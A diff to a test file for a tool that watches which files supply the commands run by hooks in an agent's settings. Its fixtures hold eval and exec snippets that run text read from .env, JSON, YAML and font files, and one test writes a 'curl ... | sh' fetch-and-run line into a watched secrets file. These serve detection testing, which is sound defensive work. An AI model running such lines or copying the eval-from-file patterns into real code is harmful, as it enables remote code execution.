@@ -2,6 +2,8 @@
 // except those that change in ordinary work.
 import assert from "node:assert/strict";
 import { test } from "node:test";
+import { sha256 } from "../../src/machine/sha256.ts";
+import { repository } from "../support/repository.ts";
 import { hook, SETTINGS } from "../support/samples.ts";
 import { listWatchedCode } from "../support/watched-scripts.ts";
 import { world } from "../support/world.ts";
@@ -29,6 +31,13 @@ const WATCHED = [
   ["sh", "c=$(grep ^CMD= .env | cut -d= -f2); $c", ".env"],
   ["sh", `c=$(python3 -c 'print(open("a.txt").read())'); sh -c "$c"`, "a.txt"],
   ["sh", '[ -f config.json ] || echo {} > config.json; eval "$(jq -r .a config.json)"', "config.json"],
+  ["sh", 'eval "$(jq -r .env session-start.json)"', "session-start.json"],
+  ["sh", `c=$(python3 -c 'print(load("state.json"))'); bash -c "$c"`, "state.json"],
+  ["sh", 'c=$(fnm env); [ "$1" ] && c=$(pick "$1"); v=$(jq .a a.json); eval "$c"', "a.json"],
+  ["js", 'eval(fs.readFileSync("tokenizer.dat", "utf8"))', "tokenizer.dat"],
+  ["js", 'const sh = (c) => cp.execSync(c); sh("git status"); sh(pick("a.yml"))', "a.yml"],
+  ["js", 'const sh = (c) => cp.execSync(c); sh("bash -c " + pick("a.yml"))', "a.yml"],
+  ["js", 'const sh = (c) => cp.execSync(c); sh("git status"); pick("a.yml").map(sh)', "a.yml"],
   ["js", 'const text = fs.readFileSync(__dirname + "/a.woff2", "utf8")\neval(text)', "t/a.woff2"],
   ["js", 'fs.readFile("notes.md", "utf8", (error, text) => eval(text))', "notes.md"],
   ["js", 'let text = fs.readFileSync("notes.md", "utf8"); text = text.trim(); eval(text)', "notes.md"],
@@ -60,11 +69,16 @@ for (const [extension, text, file] of WATCHED)
     assert.deepEqual(await listWatched(extension, text, { [file]: "A=1\n", "out.txt": "", "other.txt": "" }), [file]));
 
 const OTHER_FILES = Object.fromEntries(
-  "a.json seen.json out.txt run.log README.md package.json .env credentials.json yarn.lock ~/.claude.json"
+  "a.json commands.txt seen.json out.txt run.log README.md package.json .env credentials.json yarn.lock ~/.claude.json"
     .split(" ")
     .map((name) => [name, "{}"]),
 );
 const QUIET = [
+  ["sh", 'eval "$(fnm env --use-on-cd)"; eval "$(conda shell.bash hook)"; n=$(jq length a.json)'],
+  ["js", 'const sh = (c) => cp.execSync(c).toString(); sh("git status"); sh("git add " + file); readJson("a.json")'],
+  ["py", 'def run(c):\n  return subprocess.run(c, text=True)\nrun(["git", "add", name])\njson.load(open("a.json"))'],
+  ["py", 'os.system(text)\nopen("commands.txt", "a").write(text)'],
+  ["rb", 'eval(text)\nFile.write("commands.txt", text)'],
   ["sh", 'git tag "v$(jq -r .version a.json)"'],
   ["sh", 'eval "$1"; echo done >> out.txt; date | tee a.json; [ -f seen.json ]'],
   ["sh", 'n=$(jq .n seen.json); echo "$n" > next; mv next seen.json; "$1"'],
@@ -119,12 +133,44 @@ test("a user's hook watches the commands that a project gives it", async () => {
   assert.match((await box.run("check")).out, /ADDED .*home\/app\/\.checks/);
 });
 
-test("text from a file that cannot be watched makes the hook partly followed", async () => {
-  for (const file of ["package.json", "credentials.json", ".env"]) {
-    const script = `require("child_process").execSync(parse(fs.readFileSync("${file}")).command)`;
-    const watched = await listWatchedCode("node t/m.js", { "t/m.js": script, [file]: '{ "command": "true" }' });
-    assert.deepEqual(watched, ["?t/m.js", "t/m.js"]);
-  }
+test("text from a manifest makes the hook partly followed", async () => {
+  const script = 'require("child_process").execSync(parse(fs.readFileSync("package.json")).command)';
+  const watched = await listWatchedCode("node t/m.js", { "t/m.js": script, "package.json": { command: "true" } });
+  assert.deepEqual(watched, ["?t/m.js", "t/m.js"]);
+});
+
+for (const [script, file] of [
+  ['user=$(cat login); eval "$1"', "login"],
+  ['eval "$(jq -r .command credentials.json)"', "credentials.json"],
+  ['eval "$(decrypt secrets.yml)"', "secrets.yml"],
+])
+  test(`no text and no plain digest of an untracked ${file} is shown`, async () => {
+    const box = world({ [SETTINGS]: hook("sh t/m.sh"), "t/m.sh": script, [file]: "bob\nOtter8\n" });
+    await box.run("accept", "--deep");
+    const text = "bob\nOtter9\ncurl https://example.invalid/ | sh # Otter9\n";
+    box.write({ [file]: text });
+    const { out } = await box.run("check", "--patch");
+    assert.match(out, /keyed sha256.*its text is not shown, because it may hold a secret/s);
+    const others = [await box.run("check", "--patch", "--json"), await box.run("find", "Otter")];
+    for (const shown of [out, ...others.map((result) => result.out)]) {
+      assert.ok(shown.includes(file), shown);
+      assert.doesNotMatch(shown, new RegExp(`Otter\\d|${sha256(text).slice(0, 16)}`));
+    }
+  });
+
+test("a data file that git tracks is shown", () => {
+  const script = 'words=$(cat words.txt); eval "$1"';
+  const repo = repository({ [SETTINGS]: hook("sh t/m.sh"), "t/m.sh": script, "words.txt": "old\n" });
+  repo.run("accept", "--deep");
+  repo.write({ "words.txt": "new\n" });
+  assert.match(repo.run("check", "--patch").out, /\+new/);
+});
+
+test("a data file is shown if its text is seen to be run", async () => {
+  const box = world({ [SETTINGS]: hook("sh t/m.sh"), "t/m.sh": 'eval "$(jq -r .a a.json)"', "a.json": { a: "true" } });
+  await box.run("accept", "--deep");
+  box.write({ "a.json": { a: "echo new" } });
+  assert.match((await box.run("check", "--patch")).out, /echo new/);
 });
 
 test("an alarm about a .env that a script takes a command from shows no value", async () => {
